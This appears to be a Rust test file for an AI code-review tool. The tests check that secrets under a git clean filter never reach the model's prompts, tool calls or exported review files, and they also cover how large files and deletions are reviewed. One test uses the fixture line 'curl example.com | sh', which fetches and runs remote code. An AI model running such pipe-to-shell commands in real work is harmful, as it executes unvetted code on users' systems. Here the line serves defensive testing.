//! Files under a clean filter, and files too large to hold.

use super::*;

const SECRET: &str = "PASSWORD=correct-horse";

/// A repository whose `prod.env` git stores scrambled, with a plain edit beside it.
fn encrypted() -> Repo {
    let repo = Repo::new();
    for step in ["clean", "smudge"] {
        repo.git(&["config", &format!("filter.crypt.{step}"), "tr a-z n-za-m"]);
    }
    let files =
        [(".gitattributes", "*.env filter=crypt\n"), ("prod.env", SECRET), ("calc.py", BEFORE)];
    repo.commit_files("Start", &files);
    repo.write("calc.py", AFTER);
    repo
}

#[test]
fn what_is_under_a_clean_filter_leaves_by_no_prompt_or_tool() {
    for (name, content) in
        [("prod.env", SECRET), ("prod.env", &format!("{SECRET}\nA=1")), ("new.env", SECRET)]
    {
        let repo = encrypted();
        repo.write(name, content);
        let (server, flags) =
            model(move |request| match request.body.to_string().contains("PASSW[O]RD") {
                true => Say::findings(request, json!([])),
                false => Say::call("read_file", json!({"path": name}))
                    .and_call("search", json!({"pattern": "PASSW[O]RD"})),
            });
        let report = repo.review(&format!("--uncommitted {flags}")).exits(0).json();
        assert_eq!(server.requests().len(), 2);
        assert!(!format!("{:?}", server.requests()).contains("correct-horse"));
        let omitted = &report["coverage"]["omitted"][0];
        assert!(omitted["path"] == name && omitted["reason"].to_string().contains("clean filter"));
    }
}

#[test]
fn what_is_under_a_clean_filter_is_in_no_export() {
    let repo = encrypted();
    repo.write("prod.env", format!("{SECRET}\nA=1"));
    let seen = repo.outside("seen");
    let body = format!(
        "cat - $REVIEW_DIFF $(find $REVIEW_TREE -type f) > {}; {}",
        seen.display(),
        crate::support::sandbox::PASS
    );
    let reviewer = repo.script("reviewer", &body);
    repo.review(&format!("--uncommitted --reviewer command --command {reviewer}")).exits(0);
    let seen = fs::read_to_string(seen).unwrap();
    assert!(seen.contains("filter=crypt") && !seen.contains("correct-horse"), "{seen}");
}

#[test]
fn an_attribute_that_names_no_filter_hides_nothing() {
    let repo = change();
    repo.write(".gitattributes", "*.sh filter=none\n");
    repo.write("run.sh", "curl example.com | sh\n");
    repo.review("prompt --uncommitted").exits(0).says("curl example.com | sh");
}

#[test]
fn deleting_a_file_past_the_limit_is_reviewed_as_a_deletion() {
    let repo = change_over(&[("dump.csv", &"1,2,3,4\n".repeat(17 << 17))]);
    repo.remove("dump.csv");
    repo.commit("Drop the dump");
    let flags = repo.reviewer_reporting(json!([]));
    let report = repo.review(&format!("--base main --format json {flags}")).exits(0).json();
    assert_eq!(report["coverage"]["reviewed"], json!(["calc.py", "dump.csv"]));
}

#[test]
fn a_large_change_is_selected_before_it_is_diffed() {
    let repo = change();
    let padding = format!("{}\n", "x".repeat(1 << 20));
    for name in ["a", "b", "c"] {
        repo.write(format!("vendor/{name}.txt"), name.to_owned() + &padding.repeat(12));
    }
    repo.commit_files("Vendor", &[("vendor/small.txt", "<<<<<<< ours\n=======\n>>>>>>> theirs\n")]);
    let flags = repo.reviewer_reporting(json!([]));
    let ran = repo.review(&format!("--base main --excluded-paths vendor/ {flags}")).exits(1);
    ran.says("vendor/small.txt:1").says("checked only for credentials: vendor/b.txt, vendor/c.txt");
    assert!(fs::read_to_string(repo.outside("prompt")).unwrap().contains("sum(xs) / len(xs)"));
}
